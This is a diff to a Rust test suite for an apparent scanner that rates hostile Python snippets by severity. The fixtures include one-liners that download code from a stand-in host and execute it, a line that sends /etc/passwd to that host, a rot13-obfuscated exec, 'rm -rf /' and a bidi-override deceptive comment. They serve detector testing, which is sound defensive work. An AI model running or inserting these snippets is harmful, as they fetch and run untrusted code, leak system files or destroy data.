@@ -17,6 +17,11 @@ fn fixtures_get_what_they_expect() {
 }
 
 #[test]
+fn the_known_ways_to_do_each_harm_are_caught() {
+    SUBJECT.check_cases();
+}
+
+#[test]
 fn harm_survives_disguises() {
     SUBJECT.check_disguises();
 }
@@ -86,14 +91,14 @@ fn each_behaviour_has_its_severity() {
         ("hidden-code high", "exec(codecs.decode('cevag(1)', 'rot_13'))"),
         ("nothing", "def system(line): print(line)\nsystem('rm -rf /')"),
         ("dynamic-code low", "for code in range(97, 123): eval('%c' % code)"),
-("dynamic-code low", "eval(repr(list(range(200))))"),
-("nothing", "os.dup2(socket.socket().fileno(), spare)"),
-("runs-download high", "c = 'pass'\nif x: c = requests.get('https://a.invalid').text\nexec(c)"),
-("runs-download high", "subprocess.run(requests.get('https://a.invalid').text.split())"),
-("runs-download medium", "pickle.loads(requests.get('https://a.invalid').content)"),
-("runs-download high", "f = os.memfd_create('x'); os.write(f, requests.get(u).content)\nos.execv(f'/proc/self/fd/{f}', ['x'])"),
-("exfiltration high", "urllib.request.Request('https://a.invalid').data = open('/etc/passwd')"),
-("deceptive-text high", "x = 1 # \u{202e} if admin"),
+        ("dynamic-code low", "eval(repr(list(range(200))))"),
+        ("nothing", "os.dup2(socket.socket().fileno(), spare)"),
+        ("runs-download high", "c = 'pass'\nif x: c = requests.get('https://a.invalid').text\nexec(c)"),
+        ("runs-download high", "subprocess.run(requests.get('https://a.invalid').text.split())"),
+        ("runs-download medium", "pickle.loads(requests.get('https://a.invalid').content)"),
+        ("runs-download high", "f = os.memfd_create('x'); os.write(f, requests.get(u).content)\nos.execv(f'/proc/self/fd/{f}', ['x'])"),
+        ("exfiltration high", "urllib.request.Request('https://a.invalid').data = open('/etc/passwd')"),
+        ("deceptive-text high", "x = 1 # \u{202e} if admin"),
         ("unparsed high", "def broken(:"),
         ("unparsed high", "# coding: utf-7\nx = 1"),
     ]);
